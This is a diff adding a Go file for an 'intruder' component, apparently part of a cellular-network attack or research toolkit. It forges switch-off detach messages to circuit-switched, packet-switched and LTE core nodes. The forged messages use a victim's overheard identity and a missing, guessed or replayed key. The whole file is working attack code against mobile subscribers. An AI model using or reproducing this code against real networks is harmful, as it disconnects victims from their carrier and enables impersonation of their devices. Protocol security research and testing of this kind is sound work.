@@ -1,0 +1,86 @@
+package intruder
+
+import (
+	"cmp"
+	"errors"
+	"fmt"
+
+	"github.com/keyhop/keyhop/codec/nas"
+	"github.com/keyhop/keyhop/codec/nas/eps"
+	"github.com/keyhop/keyhop/codec/nas/umts"
+	"github.com/keyhop/keyhop/internal/iface/umtsuu"
+	"github.com/keyhop/keyhop/internal/mechanism/detachauth"
+	"github.com/keyhop/keyhop/security/termination"
+)
+
+// domain names a kind of core node.
+type domain string
+
+const (
+	circuit domain = "cs"
+	packet  domain = "ps"
+	evolved domain = "eps"
+)
+
+func (d *domain) UnmarshalText(text []byte) error {
+	return umtsuu.ReadChoice(d, text, circuit, packet, evolved)
+}
+
+type detachParams struct {
+	Domain domain `yaml:"domain" help:"cs for the MSC, ps for the SGSN, or eps for the MME"`
+	Key    source `yaml:"key" help:"missing (default), guessed, replayed or own"`
+}
+
+// forgeDetach ends when the core has released the connection. The intruder is
+// not told whether it was believed.
+func (n *Intruder) forgeDetach(p detachParams, done func(error)) {
+	pdu, err := n.detachFor(p)
+	if err != nil {
+		done(err)
+		return
+	}
+	n.heard.forged = pdu
+	n.dial(p.Domain, n.heard.cores[p.Domain].cell, pdu, func(err error) {
+		if err == nil {
+			n.env.Log.Info("detach-forged", "domain", string(p.Domain), "key", string(cmp.Or(p.Key, missing)))
+		}
+		done(err)
+	})
+}
+
+func (n *Intruder) detachFor(p detachParams) ([]byte, error) {
+	heard := n.heard.cores[p.Domain]
+	switch {
+	case heard == nil:
+		return nil, errors.New("give domain=cs, ps or eps")
+	case !heard.cell.IsValid():
+		return nil, fmt.Errorf("the intruder has overheard no subscriber's identity in domain %s", p.Domain)
+	case n.call != nil:
+		return nil, errors.New("another forged detach is under way")
+	}
+	keys, err := n.keys(p.Key, heard.keys)
+	if err != nil {
+		return nil, err
+	}
+	var key termination.Key
+	if len(keys) > 0 {
+		key = keys[0]
+	}
+	return switchOff(p.Domain, heard.victim, key)
+}
+
+func switchOff(in domain, victim nas.MobileIdentity, key termination.Key) ([]byte, error) {
+	switch in {
+	case circuit:
+		m := &umts.IMSIDetachIndication{Classmark1: umts.NewClassmark2().Classmark1(), Identity: victim}
+		detachauth.SetKey(m, key)
+		return umts.Encode(m)
+	case packet:
+		m := &umts.DetachRequest{Type: umts.DetachType{Kind: umts.DetachGPRS, SwitchOff: true}, PTMSI: victim.TMSI}
+		detachauth.SetKey(m, key)
+		return umts.Encode(m)
+	}
+	m := &eps.DetachRequest{Type: eps.DetachType{Kind: eps.DetachEPS, SwitchOff: true}, Identity: eps.Identity{IMSI: victim.IMSI}}
+	detachauth.SetKey(m, key)
+	return eps.Encode(m)
+}
